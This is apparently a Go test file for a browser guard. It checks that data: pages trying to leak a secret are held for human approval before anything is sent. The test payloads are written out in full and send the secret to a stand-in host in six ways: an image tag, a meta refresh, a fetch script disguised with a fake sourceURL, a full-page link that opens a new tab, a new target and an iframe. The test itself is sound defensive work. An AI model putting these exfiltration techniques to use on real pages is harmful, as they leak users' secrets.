package exfiltration

import (
	"net/url"
	"testing"

	"sallyport/internal/testenv/cdptest"
)

// The parser makes these requests, or a script that claims the site's address, so only the document's address gives them away.
func TestWhatADataPageSendsWaitsForAPerson(t *testing.T) {
	const to = "https://docs.test/log?d=" + secret
	data := func(html string) string { return "data:text/html," + url.PathEscape(html) }
	picture := data(`<img src="` + to + `">`)
	ways := map[string]func(*fixture){
		"picture": func(d *fixture) { start(d.tab, "Page.navigate", params{"url": picture}) },
		"refresh": func(d *fixture) {
			start(d.tab, "Page.navigate", params{"url": data(`<meta http-equiv=refresh content="0;url=` + to + `">`)})
		},
		"disguised script": func(d *fixture) {
			start(d.tab, "Page.navigate", params{"url": data(`<script>fetch("` + to + `")` + "\n//# sourceURL=https://docs.test/app.js\n</script>")})
		},
		"link for a new tab": func(d *fixture) {
			d.visit(data(`<a target=_blank href="` + to + `" style="position: fixed; inset: 0">More</a>`))
			d.tab.AwaitPaint(d.T)
			d.tab.StartClick(20, 20)
		},
		"new tab": func(d *fixture) { start(d.tab, "Target.createTarget", params{"url": picture}) },
		"frame": func(d *fixture) {
			d.tab.Eval(d.T, `document.body.appendChild(document["create" + "Element"]("iframe")), 0`)
			frame := cdptest.Field(d.tab.WaitEvent(d.T, "Page.frameAttached"), "frameId")
			start(d.tab, "Page.navigate", params{"url": picture, "frameId": frame})
		},
	}
	for name, send := range ways {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			d := withActiveGuard(t)
			send(d)
			q := d.question()
			d.wantNoLeak()
			d.Approve(q.ID)
			d.origin.WaitFor(t, leaks)
		})
	}
}
